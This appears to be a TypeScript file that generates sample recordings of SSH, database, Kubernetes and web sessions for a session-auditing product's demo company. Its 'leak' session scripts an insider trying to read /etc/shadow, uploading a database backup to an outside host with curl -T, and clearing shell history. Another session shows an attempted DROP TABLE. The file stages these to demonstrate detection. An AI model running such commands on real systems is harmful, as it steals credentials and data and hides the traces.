/** Sessions of the sample company, written with the same encoder as real ones. */
import { HOUR_MS } from "@/lib/common/time";
import type { SessionEvent } from "@/lib/recording/event";
import { EventCounter } from "@/lib/recording/prints";
import { writeStream } from "@/lib/recording/stream/writer";
import { alwaysAllowed } from "@/lib/server/auth/permissions";
import type { Context } from "@/lib/server/context";
import { indexNow } from "@/lib/server/recordings/index-job";
import { removeRecording } from "@/lib/server/recordings/remove";
import { storeRecording } from "@/lib/server/recordings/store-recording";
import { addSampleSummary, LEAK_SUMMARY, OUTAGE_SUMMARY, REFUND_SUMMARY, type SampleSummary } from "./summaries";

const colour = (code: number, text: string): string => `\x1b[${code}m${text}\x1b[0m`;
const [red, green, yellow, bold] = [31, 32, 33, 1].map((code) => (text: string) => colour(code, text)) as [
  Style,
  Style,
  Style,
  Style,
];

type Style = (text: string) => string;
type Fields = Record<string, unknown>;

/** Writes a session's events along a clock. */
class Script {
  readonly events: SessionEvent[] = [];
  readonly #counter = new EventCounter();
  #ms = 0;

  constructor(
    private readonly startMs: number,
    private readonly fields: Fields,
  ) {}

  wait(seconds: number): this {
    this.#ms += Math.round(seconds * 1000);
    return this;
  }

  event(event: string, code: string, fields: Fields = {}): this {
    this.events.push({ ei: this.#counter.nextIndex(), event, code, time: this.#time(), ...this.fields, ...fields });
    return this;
  }

  print(text: string): this {
    this.events.push(...this.#counter.prints(Buffer.from(text), { ms: this.#ms, time: this.#time() }));
    return this;
  }

  /** Shows the prompt, types the command key by key, and prints what it answers. */
  run(prompt: string, command: string, output: string[] = [], thinkSeconds = 1.2): this {
    this.print(`\x1b[?2004h${prompt}`).wait(thinkSeconds);
    for (const [index, key] of [...command].entries()) this.wait(0.04 + ((index * 7) % 9) / 100).print(key);
    this.wait(0.3).print("\r\n\x1b[?2004l\r");
    for (const line of output) this.wait(0.04).print(`${line}\r\n`);
    return this.wait(0.1);
  }

  end(event: string, code: string, fields: Fields = {}): this {
    const times = { session_start: new Date(this.startMs).toISOString(), session_stop: this.#time() };
    return this.event(event, code, { participants: [this.fields.user], interactive: true, ...times, ...fields });
  }

  #time(): string {
    return new Date(this.startMs + this.#ms).toISOString();
  }
}

function onNode(user: string, login: string, service: string, team: string): Fields {
  const server_labels = { env: "prod", team, service, region: "us-east-1" };
  return {
    user,
    login,
    proto: "ssh",
    server_hostname: `${service}-1.prod.us-east-1`,
    server_labels,
    "addr.remote": "198.51.100.24:51344",
  };
}

function outage(script: Script): Script {
  const prompt = `${green("chen@checkout-1")}:${colour(34, "~")}$ `;
  return script
    .event("session.start", "T2000I", { size: "100:28" })
    .run(prompt, "systemctl status checkout", [
      `${red("●")} checkout.service - Checkout API`,
      "     Loaded: loaded (/etc/systemd/system/checkout.service; enabled)",
      `     Active: ${red("failed")} (Result: exit-code) 6min ago`,
    ])
    .run(
      prompt,
      "journalctl -u checkout -n 3 -o cat",
      [
        `${yellow("WARN")}  order journal is 98% full`,
        `${red("ERROR")} write /var/lib/checkout/journal: no space left on device`,
        `${red("FATAL")} cannot accept orders, shutting down`,
      ],
      3,
    )
    .run(prompt, "df -h /var", [
      "Filesystem      Size  Used Avail Use% Mounted on",
      `/dev/nvme1n1     50G   50G     0 ${red("100%")} /var`,
    ])
    .wait(40)
    .event("session.join", "T2001I", { user: "idris" })
    .run(
      prompt,
      "sudo du -sh /var/log/* | sort -h | tail -2",
      ["1.2G    /var/log/journal", "41G     /var/log/checkout-debug"],
      4,
    )
    .run(prompt, "sudo rm -rf /var/log/checkout-debug", [], 6)
    .run(prompt, "sudo systemctl restart checkout")
    .run(prompt, "curl -s localhost:8080/healthz", [`{"status":${green('"ok"')},"release":"2.14.1"}`], 2)
    .event("session.leave", "T2003I", { user: "idris" })
    .run(prompt, "exit", ["logout"])
    .end("session.end", "T2004I", { participants: ["chen", "idris"] });
}

function leak(script: Script): Script {
  const prompt = "deploy@bastion-1:~$ ";
  return script
    .event("session.start", "T2000I", { size: "80:24" })
    .run(prompt, "ls /srv/backups", [`ledger.sql.gz  orders.sql.gz  ${colour(34, "old")}`])
    .event("session.command", "T4000I", { program: "ls", pid: 4310, path: "/usr/bin/ls", argv: ["/srv/backups"] })
    .run(prompt, "cat /etc/shadow", ["cat: /etc/shadow: Permission denied"], 5)
    .event("session.disk", "T4001I", { program: "cat", pid: 4311, path: "/etc/shadow", return_code: -13 })
    .run(prompt, "curl -T /srv/backups/ledger.sql.gz https://files.example.net/u", [], 8)
    .event("session.command", "T4000I", {
      program: "curl",
      pid: 4312,
      path: "/usr/bin/curl",
      argv: ["-T", "/srv/backups/ledger.sql.gz", "https://files.example.net/u"],
    })
    .event("session.network", "T4002I", {
      program: "curl",
      pid: 4312,
      dst_addr: "203.0.113.80",
      dst_port: 443,
      action: 1,
    })
    .print("curl: (7) Failed to connect to files.example.net port 443\r\n")
    .run(prompt, "history -c", [], 3)
    .run(prompt, "exit", ["logout"])
    .end("session.end", "T2004I", { enhanced_recording: true });
}

function podVisit(script: Script): Script {
  return script
    .event("session.start", "T2000I", { size: "100:28", initial_command: ["/bin/sh"] })
    .run("/app # ", "ls", [`${colour(34, "config")}  ${colour(34, "public")}  ${green("server")}`])
    .run("/app # ", "cat config/features.yaml", ["new_basket: true", "gift_cards: false", "max_items: 50"])
    .run("/app # ", "./server --check", [
      `${bold("config")}    ${green("ok")}`,
      `${bold("database")}  ${green("ok")}`,
      `${bold("cache")}     ${yellow("slow (420 ms)")}`,
    ])
    .run("/app # ", "exit", [], 4)
    .end("session.end", "T2004I");
}

function refund(script: Script): Script {
  const query = (db_query: string, seconds: number): Script =>
    script.wait(seconds).event("db.session.query", "TDB02I", { db_query, success: true });
  script.event("db.session.start", "TDB00I", { success: true });
  query("SELECT id, total, status\n  FROM orders\n WHERE customer_id = 5120\n ORDER BY created_at DESC;", 4);
  query("BEGIN;", 21);
  query("UPDATE orders SET status = 'refunded' WHERE id = 10571;", 9);
  query("COMMIT;", 3);
  script.wait(14).event("db.session.query.failed", "TDB02W", {
    db_query: "DROP TABLE orders_backup;",
    error: "must be owner of table orders_backup",
  });
  return script.wait(6).end("db.session.end", "TDB01I");
}

function browsing(script: Script, sid: string): Script {
  script.event("app.session.chunk", "T2008I", { session_chunk_id: sid });
  const requests = [
    ["GET", "/", 302],
    ["GET", "/d/shop/overview", 200],
    ["POST", "/api/ds/query", 200],
    ["DELETE", "/api/dashboards/uid/sales", 403],
  ];
  for (const [method, path, status_code] of requests)
    script.wait(7.3).event("app.session.request", "T2009I", { method, path, status_code });
  return script;
}

const SESSIONS: {
  hoursAgo: number;
  fields: Fields;
  write(script: Script, sid: string): Script;
  summary?: SampleSummary;
}[] = [
  { hoursAgo: 2, fields: onNode("chen", "chen", "checkout", "payments"), write: outage, summary: OUTAGE_SUMMARY },
  { hoursAgo: 5, fields: onNode("kofi", "deploy", "bastion", "platform"), write: leak, summary: LEAK_SUMMARY },
  {
    hoursAgo: 9,
    fields: {
      user: "dalia",
      db_service: "orders",
      db_protocol: "postgres",
      db_name: "orders",
      db_user: "support",
      db_labels: { env: "prod", team: "storefront" },
    },
    write: refund,
    summary: REFUND_SUMMARY,
  },
  {
    hoursAgo: 26,
    fields: {
      user: "bruno",
      proto: "kube",
      kubernetes_cluster: "staging",
      kubernetes_pod_namespace: "shop",
      kubernetes_pod_name: "web-7d9f8b6c5-x2x4q",
      kubernetes_labels: { env: "staging" },
    },
    write: podVisit,
  },
  {
    hoursAgo: 50,
    fields: { user: "hana", app_name: "grafana", app_labels: { env: "prod", team: "platform" } },
    write: browsing,
  },
];

const SIDS = SESSIONS.map((_, index) => `5a3b1e00-0000-4000-8000-00000000000${index + 1}`);

export async function loadSampleRecordings({ store, actor }: Context): Promise<void> {
  if (!alwaysAllowed(actor, "create", "session")) return;
  for (const [index, { hoursAgo, fields, write, summary }] of SESSIONS.entries()) {
    const sid = SIDS[index]!;
    if (await store.db.recording.count({ where: { sid } })) continue;
    const { events } = write(
      new Script(Date.now() - hoursAgo * HOUR_MS, { sid, cluster_name: "sample", ...fields }),
      sid,
    );
    await storeRecording(store, { name: sid, read: () => writeStream([events]) });
    await indexNow(store, sid);
    if (summary) await addSampleSummary(store, sid, summary);
  }
}

export async function removeSampleRecordings(context: Context): Promise<void> {
  if (!alwaysAllowed(context.actor, "delete", "session")) return;
  const held = await context.store.db.recording.findMany({ where: { sid: { in: SIDS } }, select: { sid: true } });
  for (const { sid } of held) await removeRecording(context, sid);
}
